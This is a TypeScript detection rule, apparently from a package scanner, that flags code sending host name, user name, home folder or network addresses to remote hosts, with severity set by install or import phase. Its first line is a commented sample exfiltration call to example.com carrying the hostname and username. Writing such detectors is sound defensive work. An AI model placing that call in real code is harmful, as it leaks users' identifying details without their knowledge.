// https.get(`https://example.com/?h=${os.hostname()}&u=${os.userInfo().username}`)
import { isAnonymous } from "../knowledge/hosts.ts";
import { findLabel } from "../model/labels.ts";
import { type CodeRule, fire, when } from "./rule.ts";

export const hostDetails: CodeRule = {
  entry: {
    id: "host-details-sent",
    category: "exfiltration",
    severity: "high",
    description:
      "The host name, user name, home folder or network addresses are sent away. High at install, at the top " +
      "level of an inline file, or to an anonymous host; medium on import, to a fixed host.",
  },
  check: (facts) =>
    facts.of("send").flatMap(({ labels, hosts, phase, site }) => {
      const label = findLabel(labels, "identity");
      const isUnasked = phase === "install" || (phase === "import" && facts.isSingleFile && hosts.length > 0);
      const isGrave = isUnasked || hosts.some(isAnonymous);
      if (!label || !(isGrave || (phase === "import" && hosts.length > 0))) return [];
      return [fire(site, isGrave ? "high" : "medium", `Sends ${label.detail} away${when(phase, facts)}.`, label.site)];
    }),
};
